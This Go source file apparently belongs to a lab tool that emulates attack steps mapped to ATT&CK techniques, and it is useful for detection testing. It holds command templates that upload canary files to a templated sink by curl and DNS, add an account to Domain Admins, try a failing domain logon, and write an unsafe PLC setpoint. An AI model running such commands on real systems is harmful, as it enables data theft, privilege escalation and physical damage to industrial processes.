package catalog

// The tank's safe band is 20 to 80 percent.
const (
	unsafeSetpoint = 95
	safeSetpoint   = 55
)

// wrongPassword is no account's: those that labctl makes are longer.
const wrongPassword = "not-the-password"

// ShippedSteps holds the steps that come with labctl.
//
// On Linux, turning ids into names asks the directory, which on an isolated
// host takes a minute to fail. So these commands print numbers.
var ShippedSteps = Steps{
	{
		Name: "run_script", Stage: Phish, Logon: LogonDirect, Techniques: []string{"T1204.002", "T1059"},
		Summary: "Logs on, drops a script and runs it. The script calls the domain, if there is one.",
		Linux: `mkdir -p Downloads && printf '%s\n' '#!/bin/sh' '{{checkin}}' 'id -u' hostname >"$HOME/Downloads/{{file}}.sh" && ` +
			`sh "$HOME/Downloads/{{file}}.sh"`,
		Windows: `New-Item -Force Downloads/{{file}}.ps1 -ErrorAction Stop ` +
			`-Value ('{{checkin}}', 'if ($args -and $LASTEXITCODE) { exit 1 }', 'whoami.exe', 'hostname.exe' | Out-String); ` +
			`powershell.exe -NoProfile -InputFormat None -ExecutionPolicy RemoteSigned -File (Convert-Path Downloads/{{file}}.ps1)`,
	},
	{
		Name: "logon", Stage: "credentials_used", Logon: LogonDirect, OnlyLogsOn: true, Techniques: []string{"T1078.002"},
		Summary: "Logs on at a host.",
		Linux:   `hostname`,
		Windows: `hostname.exe`,
	},
	{
		Name: "move", Stage: "lateral_move", Logon: LogonOnward, OnlyLogsOn: true, Techniques: []string{"T1021.004"},
		Summary: "Logs on to another host, from the current one.",
		Linux:   `hostname`,
		Windows: `hostname.exe`,
	},
	{
		Name: "discover", Stage: Discovery, Techniques: []string{"T1087.002", "T1082"},
		Summary: "Lists the domain's administrators and the host's neighbours.",
		Linux:   `timeout 5 getent group "domain admins"; id -u; ip neigh; uname -a`,
		Windows: `net.exe group 'Domain Admins' /domain; arp.exe -a; whoami.exe /groups`,
	},
	{
		Name: "persist", Stage: "persistence", Techniques: []string{"T1547"},
		Summary: "Puts an entry in the user's autostart folder.",
		Linux: `mkdir -p .config/autostart && ` +
			`printf '%s\n' '[Desktop Entry]' Type=Application Name={{file}} Exec=/bin/true >"$HOME/.config/autostart/{{file}}.desktop"`,
		Windows: `New-Item -Force 'AppData/Roaming/Microsoft/Windows/Start Menu/Programs/Startup/{{file}}.cmd' -Value '@exit' -ErrorAction Stop`,
	},
	{
		Name: "read", Stage: "data_access", Techniques: []string{"T1005"},
		Summary: "Reads a canary file.",
		Linux:   `cat {{canary}}`,
		Windows: `cmd.exe /c type {{canary}}`,
	},
	{
		Name: "stage", Stage: "data_access", Techniques: []string{"T1560.001"},
		Summary: "Packs a canary file into an archive.",
		Linux:   `tar --numeric-owner -czf /tmp/{{file}}.tgz {{canary}}`,
		Windows: `tar.exe -czf AppData/Local/Temp/{{file}}.tgz {{canary}}`,
	},
	{
		Name: "exfiltrate", Stage: "exfiltration", Techniques: []string{"T1048.003"},
		Summary: "Uploads a canary file to the sink.",
		Linux:   `curl -fsS --max-time 15 --upload-file {{canary}} http://{{domain}}/upload`,
		Windows: `curl.exe -fsS --max-time 15 --upload-file {{canary}} http://{{domain}}/upload`,
	},
	{
		Name: "exfiltrate_dns", Stage: "exfiltration", Techniques: []string{"T1048.003", "T1071.004"},
		Summary: "Looks up a name made of a canary file's content.",
		Linux:   `getent hosts "$(od -An -tx1 -N16 {{canary}} | tr -d ' ').{{domain}}"`,
		Windows: `Resolve-DnsName -Type A -DnsOnly -ErrorAction Stop ` +
			`((Get-Content {{canary}} -Raw -ErrorAction Stop).Substring(0, 32) + '.{{domain}}')`,
	},
	{
		Name: "set_plc", Stage: OTChange, Techniques: []string{"T0836"}, DefaultValue: unsafeSetpoint,
		Summary: "Writes a setpoint: by default 95, outside the safe band.",
		Linux:   `/usr/local/bin/labctl-guest modbus write {{plc}} 0 {{value}}`,
		Windows: windowsModbus("6", "{{value}}"),
	},
	{
		Name: "read_plc", Stage: Discovery, Techniques: []string{"T0801"},
		Summary: "Reads the PLC's setpoint.",
		Linux:   `/usr/local/bin/labctl-guest modbus read {{plc}} 0`,
		Windows: windowsModbus("3", "1"),
	},
	{
		Name: "browse", Stage: Discovery, Techniques: []string{"T1071.001"},
		Summary: "Fetches a page from the sink.",
		Linux:   `curl -fsS --max-time 15 http://{{domain}}/`,
		Windows: `curl.exe -fsS --max-time 15 http://{{domain}}/`,
	},
	{
		Name: "work", Stage: Discovery,
		Summary: "Writes the user's own notes.",
		Linux:   `date >>notes.txt && wc -l notes.txt && ls`,
		Windows: `Get-Date | Add-Content notes.txt -ErrorAction Stop; Get-ChildItem`,
	},
	{
		Name: "backup", Stage: Discovery,
		Summary: "Archives the user's own notes.",
		Linux:   `date >>notes.txt && tar --numeric-owner -czf "$HOME/backup.tgz" notes.txt`,
		Windows: `Get-Date | Add-Content notes.txt -ErrorAction Stop; tar.exe -czf backup.tgz notes.txt`,
	},
	{
		Name: "check_health", Stage: Discovery,
		Summary: "Looks at uptime and disk space.",
		Linux:   `uptime && df -h /`,
		Windows: `Get-PSDrive -PSProvider FileSystem`,
	},
	{
		Name: "adjust_plc", Stage: OTChange, Techniques: []string{"T0836"}, DefaultValue: safeSetpoint,
		Summary: "Writes a setpoint: by default 55, inside the safe band.",
		Linux:   `/usr/local/bin/labctl-guest modbus write {{plc}} 0 {{value}}`,
		Windows: windowsModbus("6", "{{value}}"),
	},
	{
		Name: "fail_logon", Stage: Discovery, Techniques: []string{"T1110.003"},
		Summary: "Tries one domain logon as the account, with a wrong password. It works if a controller refuses it.",
		Linux:   `PASSWD=` + wrongPassword + ` smbclient --use-kerberos=off --user={{account}} --command=exit //{{dc}}/netlogon 2>&1 | ` + linuxExpect("NT_STATUS_LOGON_FAILURE|NT_STATUS_ACCOUNT_"),
		Windows: `[string]$said = '` + wrongPassword + `' | cmd.exe /c 'net.exe use \\{{dc}}\IPC$ /user:%USERDOMAIN%\{{account}} * 2>&1'; ` +
			`if ($said -notmatch '\b(86|1326|1331|1909)\b') { throw $said }; $LASTEXITCODE = 0`,
	},
	{
		Name: "join_group", Stage: "persistence", Techniques: []string{"T1098.007"}, Needs: AddAdmins,
		Summary: "Adds the account to Domain Admins, unless it is a member.",
		Linux: `{ net rpc group addmem 'Domain Admins' {{account}} --use-kerberos=required --no-pass --server={{dc}} 2>&1 && echo added; } | ` +
			linuxExpect("^added$|NT_STATUS_MEMBER_IN_GROUP"),
		Windows: `[string]$said = cmd.exe /c 'net.exe group "Domain Admins" {{account}} /add /domain 2>&1'; ` +
			`if ($LASTEXITCODE -and $said -notmatch '\b2236\b') { throw $said }; $LASTEXITCODE = 0`,
	},
	{
		Name: "schedule_job", Stage: "persistence", Techniques: []string{"T1053.003"}, Needs: WriteCron,
		Summary: "Schedules a job that does nothing: through sudo in /etc/cron.d, or as a task on Windows.",
		Linux:   `echo '17 3 * * * nobody /bin/true' | sudo -n tee /etc/cron.d/{{file}}`,
		Windows: `schtasks.exe /create /f /tn '{{file}}' /sc daily /st 03:17 /tr hostname.exe`,
	},
	{
		Name: "grant_sudo", Stage: "persistence", Techniques: []string{"T1548.003"}, Needs: WriteSudoers,
		Summary: "Writes a policy that grants nothing: through sudo in /etc/sudoers.d, or as a PowerShell role on Windows.",
		Linux:   `echo '# This file grants nothing.' | sudo -n tee /etc/sudoers.d/{{file}}`,
		Windows: `New-Item -Force Documents/WindowsPowerShell/RoleCapabilities/{{file}}.psrc -Value '@{}' -ErrorAction Stop`,
	},
	{
		Name: "add_key", Stage: "persistence", Techniques: []string{"T1098.004"},
		Summary: "Adds a comment, and no key, to the user's authorized SSH keys.",
		Linux:   `mkdir -p -m 700 .ssh && /bin/echo '# {{file}}' >>"$HOME/.ssh/authorized_keys"`,
		Windows: `New-Item -Force -ItemType Directory .ssh -ErrorAction Stop; Add-Content .ssh/authorized_keys '# {{file}}' -ErrorAction Stop`,
	},
	{
		Name: "rerun_script", Stage: "exfiltration", Techniques: []string{"T1059", "T1041"}, Reruns: true,
		Summary: "Runs the script that run_script dropped again. It fails if the script is gone or cannot call its domain.",
		Linux:   `sh -e "$HOME/Downloads/{{file}}.sh"`,
		Windows: `powershell.exe -NoProfile -InputFormat None -ExecutionPolicy RemoteSigned -File (Convert-Path Downloads/{{file}}.ps1 -ErrorAction Stop) again`,
	},
	{
		Name: "send_notes", Stage: "exfiltration", Techniques: []string{"T1048.003"},
		Summary: "Sends a few bytes of the user's own notes to the sink, in the query of a GET.",
		Linux:   `date >>notes.txt && curl -fsS --max-time 15 "http://{{domain}}/?q=$(tail -c 12 notes.txt | basenc --base16)"`,
		Windows: `Get-Date | Add-Content notes.txt -ErrorAction Stop; ` +
			`curl.exe -fsS --max-time 15 ('http://{{domain}}/?q=' + [Uri]::EscapeDataString((Get-Content notes.txt -Tail 1)))`,
	},
}

// linuxExpect ends a pipeline, which then works only if a line of its output
// matches the pattern. The output goes on to standard error.
func linuxExpect(pattern string) string {
	return `{ matched=1; while read -r line; do echo "$line" >&2; [[ $line =~ ` + pattern + ` ]] && matched=0; done; exit $matched; }`
}

// windowsModbus sends one request for holding register 0, and fails unless
// the PLC answers with the same function code. Windows has no Modbus client.
func windowsModbus(function, argument string) string {
	return `[Net.Sockets.TcpClient]$plc = [Net.Sockets.TcpClient]::new(); ` +
		`if (-not $plc.ConnectAsync('{{plc}}', 502).Wait(3000)) { throw 'the PLC does not answer' }; ` +
		`[IO.Stream]$stream = $plc.GetStream(); $stream.ReadTimeout = 3000; ` +
		`$stream.Write([byte[]](0, 1, 0, 0, 0, 6, 1, ` + function + `, 0, 0, 0, ` + argument + `), 0, 12); ` +
		`[byte[]]$reply = [IO.BinaryReader]::new($stream).ReadBytes(8); ` +
		`if ($reply[7] -ne ` + function + `) { throw 'the PLC refused the request' }`
}
